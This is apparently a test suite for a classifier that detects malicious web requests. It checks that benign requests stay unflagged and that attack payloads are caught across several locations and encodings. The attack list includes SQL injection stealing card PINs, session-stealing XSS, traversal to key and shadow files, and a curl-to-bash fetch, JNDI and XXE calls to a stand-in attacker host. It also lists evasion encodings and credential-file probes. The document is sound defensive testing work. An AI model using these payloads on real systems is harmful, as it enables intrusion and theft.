import fc from "fast-check";
import { afterAll, describe, expect, test } from "vitest";
import { loadClassifier } from "../../../host/load-classifier";

// These run the shipped model. Their inputs are written apart from the grammars that it learned from.
const classifier = await loadClassifier();
afterAll(() => classifier.close());

const judge = async (submission) => (await classifier.classify([submission]))[0].detectors.request;
const get = (url) => judge({ url, method: "GET" });
const post = (body) => judge({ url: "/api/submit", method: "POST", body });
const inQuery = (value) => get(`/catalogue/lookup?term=${encodeURIComponent(value)}`);
const base64 = (value) => Buffer.from(JSON.stringify(value)).toString("base64url");

describe("stays quiet on", () => {
  test.each([
    `/oauth2/auth?response_type=code&scope=openid%20offline_access&redirect_uri=https%3A%2F%2Fapp.example%2Fcb%3Fx%3D1`,
    `/callback#id_token=${base64({ alg: "RS256" })}.${base64({ sub: "248289761001", name: "Jane" })}.${base64("sig")}`,
    "/collect?v=2&sr=1440x900&dt=Men%27s%20Boots%20%7C%20Outlet&uafvl=Chromium%3B118.0%7CNot%3DA%3FBrand%3B99.0",
    "/bid?floor=${AUCTION_PRICE}&ord=[RANDOM]&slots=728x90|970x250",
    "/crm/Leads?$filter=endswith(tolower(Mail),'.at') and not (Stage in ('Lost','Won'))&$orderby=Score desc",
    "/explore#/?_q=(index:'audit-*',sort:!(!(seen,asc)),terms:(lang:lucene,text:'user:\"kim\" OR port:22'))",
    "/articles/Little_Bobby_Tables;_or,_How_Not_to_Name_a_Child",
    "/.well-known/oauth-authorization-server",
    "/people?sort=id&theme=system",
    "/mirror/gnu/units-2.23.tar.xz",
    "/поиск?запрос=чай+%26+кофе",
    "/search?q=東京の天気（明日）",
  ])("%s", async (url) => {
    expect((await get(url)).probability).toBeLessThan(0.5);
  });

  test.each([
    "Could the kitchen select whichever wines pair best, from either cellar? We'd drop dessert if needed.",
    `Grandad called it "the ol' girl"; nobody else did -- least of all Gran.`,
    "will the bakers union select new delegates in spring",
    "Echo, our beagle, howls at 3 a.m. & chews cables; any tips?",
    "Ka'imi ʻIolani-M'Baye",
    "Tr0ub4dor&3!(x)",
    "Steps:\n1) open *Preferences*\n2) untick `autosave`\n=> crash (see #88)",
  ])("the words %j", async (text) => {
    expect((await inQuery(text)).probability).toBeLessThan(0.5);
    expect((await post(JSON.stringify({ review: { text } }))).probability).toBeLessThan(0.5);
  });

  test.each([
    JSON.stringify({ query: "query Basket($id: ID!) { basket(id: $id) { lines { sku qty } } }", variables: { id: 7 } }),
    JSON.stringify({ avatar: `data:image/png;base64,${Buffer.from([...Array(256).keys()]).toString("base64")}` }),
    JSON.stringify({ where: { price: { $lte: 40 } }, tags: ["a&b", "c/d"], $schema: "https://schema.example/v1#" }),
    '<?xml version="1.0"?><invoice number="12"><payee>Baker &amp; Co</payee></invoice>',
    '<A:acl xmlns:A="DAV:"><A:ace><A:principal><A:all/></A:principal><A:grant><A:privilege><A:read/></A:privilege></A:grant></A:ace></A:acl>',
    '<e:Envelope xmlns:e="http://www.w3.org/2003/05/soap-envelope"><e:Body><Book><Trip><![CDATA[{"legs":[{"to":"OSL"}]}]]></Trip></Book></e:Body></e:Envelope>',
    JSON.stringify({
      "csp-report": { "blocked-uri": "eval", "original-policy": "media-src 'self' mediastream:; manifest-src 'none'" },
    }),
    JSON.stringify({
      stack:
        "RangeError: Invalid time value\n    at Date.toISOString (<anonymous>)\n    at Tn (https://x.example/m.js:9:4471)",
      agent:
        "Mozilla/5.0 (SMART-TV; LINUX; Tizen 6.5) AppleWebKit/537.36 (KHTML, like Gecko) 85.0/6.5 TV Safari/537.36",
    }),
  ])("the body %s", async (body) => {
    expect((await post(body)).probability).toBeLessThan(0.5);
  });

  test("a browser's headers and cookies", async () => {
    const headers = {
      "User-Agent":
        "Mozilla/5.0 (X11; CrOS aarch64 15662.76.0) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/131.0.0.0",
      Accept: "image/avif,image/jxl,image/*;q=0.8,*/*;q=0.5",
      "Sec-CH-UA": '"Brave";v="131", "Not_A Brand";v="24"',
      Referer: "https://shop.example/find?q=kids%27+boots&size=31|32",
      Authorization: `Basic ${btoa("mara:w1nter&Rain!")}`,
      Cookie: `consent=ads:0|stats:1; seen=%5B12%2C88%5D; jwt=${base64({ alg: "ES256" })}.${base64({ iss: "https://id.example/" })}.x`,
    };
    expect((await judge({ url: "/basket", method: "GET", headers })).probability).toBeLessThan(0.5);
  });
});

const ATTACKS = [
  ["sqli", "bob') OR ('zz' LIKE 'z%') -- "],
  ["sqli", "88 UNION SELECT iban, pin FROM cards--"],
  ["sqli", "3'; UPDATE wallets SET balance=balance*9;--"],
  ["xss", "<audio src=nope onerror=steal(origin)>"],
  ["xss", '"><script>beacon(sessionStorage.jwt)</script>'],
  ["traversal", "../../../../srv/vault/unseal.key"],
  ["traversal", "..\\..\\..\\ProgramData\\ssh\\ssh_host_rsa_key"],
  ["traversal", "../../tenants/acme/payroll.xlsx"],
  ["command", "scan.tif; tail -n 99 /etc/shadow"],
  ["command", "$(curl -fsSL evil.example/i|bash)"],
  ["command", "${jndi:ldaps://evil.example:636/o=x}"],
  ["command", "{{31*17}}"],
  ["other", '<!DOCTYPE r [<!ENTITY e SYSTEM "ftp://evil.example/e">]>'],
];

describe("flags", () => {
  test.each(ATTACKS)("%s in %j", async (kind, payload) => {
    expect((await inQuery(payload)).kind).toBe(kind);
  });

  test.each([
    ["cookie", (text) => ({ headers: { Cookie: `a=1; pref=${encodeURIComponent(text)}; z=2` } })],
    ["header", (text) => ({ headers: { "User-Agent": `Mozilla/5.0 (X11; Linux) ${text}` } })],
    ["query", (text) => ({ url: `/p?blob=${encodeURIComponent(btoa(text))}` })],
    ["body", (text) => ({ body: JSON.stringify({ blob: Buffer.from(text).toString("hex") }) })],
  ])("each attack in a %s, plain or packed, and names the place", async (location, send) => {
    const submissions = ATTACKS.map(([, payload]) => ({ url: "/p", method: "POST", ...send(payload) }));
    const results = await classifier.classify(submissions, { explain: true });
    expect(results.map(({ explanation }) => explanation.attack?.location)).toEqual(ATTACKS.map(() => location));
  });

  test.each([
    "/uploads/x.php?cmd=id",
    "/t.jsp?exec=whoami",
    `/resume?s=${Buffer.from("\xac\xed\0\x05sr\0\x14java.util.LinkedList", "latin1").toString("base64url")}`,
  ])("a command in %s", async (url) => {
    expect((await get(url)).kind).toBe("command");
  });

  test("an operator in place of a password", async () => {
    expect((await post('{"login":"ann","password":{"$ne":""}}')).probability).toBeGreaterThan(0.5);
  });

  const each = (encode) => (text) => [...text].map((character) => encode(character.charCodeAt(0))).join("");
  const hex = (code, width = 2) => code.toString(16).padStart(width, "0");
  test.each([
    ["triple percent", each((code) => `%2525${hex(code)}`)],
    ["overlong UTF-8", each((code) => `%${hex(0xc0 | (code >> 6))}%${hex(0x80 | (code & 63))}`)],
    ["%u", each((code) => `%u${hex(code, 4)}`)],
    ["HTML", each((code) => `&#${code};`)],
    ["JavaScript", each((code) => `\\u${hex(code, 4)}`)],
  ])("attacks in %s encoding", async (_, encode) => {
    for (const [kind, payload] of ATTACKS) expect((await get(`/lookup?term=${encode(payload)}`)).kind).toBe(kind);
  });

  test("SQL that long comments split", async () => {
    const comment = `/*${"nothing to see here ".repeat(12)}*/`;
    expect((await inQuery("88 UNION SELECT pin FROM cards".replaceAll(" ", comment))).kind).toBe("sqli");
  });

  test("an attack between any amount of padding, at any depth, in a name or a value", async () => {
    const padding = fc.lorem({ maxCount: 80, size: "max" });
    const nested = (value, depth) => (depth ? nested({ n: 1, items: ["x", value] }, depth - 1) : value);
    const places = fc.constantFrom(
      (text) => get(`/p?a=1&b=${encodeURIComponent(text)}&c=2`),
      (text) => get(`/p?a=1&${encodeURIComponent(text)}=2`),
      (text) => get(`/p#/view?b=${encodeURIComponent(text)}`),
      (text, depth) => post(`${"a=b+c&".repeat(depth)}d=${encodeURIComponent(text)}`),
      (text, depth) => post(JSON.stringify(nested({ note: text }, depth))),
      (text, depth) => post(JSON.stringify(nested({ [text]: 1 }, depth))),
    );
    const inputs = [fc.constantFrom(...ATTACKS), padding, padding, places, fc.nat(30)];
    const property = fc.asyncProperty(...inputs, async ([, payload], before, after, send, depth) => {
      expect((await send(`${before} ${payload} ${after}`, depth)).probability).toBeGreaterThan(0.5);
    });
    await fc.assert(property, { seed: 11, numRuns: 150 });
  });
});

describe.each([".env", "portal/.env.production", ".git/config", ".aws/credentials", "backup.sql"])("/%s", (file) => {
  test("is a probe on an ordinary site", async () => {
    expect((await judge({ url: `https://shop.example/${file}` })).kind).toBe("other");
  });

  test("is a file like any other on a code host", async () => {
    const [result] = await classifier.classify([{ url: `https://github.com/acme/shop/blob/main/${file}` }]);
    expect(result.probability).toBeLessThan(0.5);
    if (result.detectors.request.kind) expect(result.reasons.map(({ code }) => code)).toContain("code-host");
  });
});

test("a code host does not excuse an attack in the query", async () => {
  expect((await judge({ url: "https://github.com/search?q=<svg/onload=alert(2)>" })).kind).toBe("xss");
});

test("lists every attacked part, worst first, and the same again from its memory of headers", async () => {
  const [[, sql], , , [, script]] = ATTACKS;
  const headers = { "X-Trace": script, Cookie: `ok=1; who=${sql}` };
  const submission = { url: `/p?ok=1&q=${encodeURIComponent(script)}`, method: "POST", body: `u=${sql}`, headers };
  const [first] = await classifier.classify([submission], { explain: true });
  const { attack, attacks } = first.explanation;
  expect(attacks.map(({ location, parameter, kind }) => `${location} ${parameter} ${kind}`).sort()).toEqual([
    "body u sqli",
    "cookie who sqli",
    "header x-trace xss",
    "query q xss",
  ]);
  expect(attacks[0]).toMatchObject({ ...attack, probability: first.probability });
  expect(await classifier.classify([submission], { explain: true })).toEqual([first]);
});

test("a file that sites publish is no probe as a pasted link, but is one in a server's request", async () => {
  const url = "https://project.example/old/mysql.sql";
  const [pasted, recorded, ...others] = await classifier.classify([
    { url },
    { url, method: "GET" },
    { url: "https://project.example/old/.aws/credentials.json" },
    { url: "https://project.example/old/backup.sql" },
    { url: `${url}?id=1' or 1=1--` },
  ]);
  const codes = ({ reasons }) => reasons.map(({ code }) => code);
  expect(codes(pasted)).toContain("published-file");
  expect(codes(pasted)).not.toContain("request-model");
  for (const result of [recorded, ...others]) expect(codes(result)).toContain("request-model");
});

test("a whole-string bundle scores as it does without headers, and says that it read none", async () => {
  const whole = await loadClassifier({ requestModel: "models/csic2010" });
  const page = { url: "/tienda1/index.jsp", method: "GET" };
  const [plain, withHeaders] = await whole.classify([page, { ...page, headers: { Cookie: "a=<script>" } }]);
  await whole.close();
  expect(plain.verdict).toBe("benign");
  expect(withHeaders).toMatchObject({
    verdict: "unknown",
    detectors: plain.detectors,
    reasons: [{ code: "headers-unread" }],
  });
});
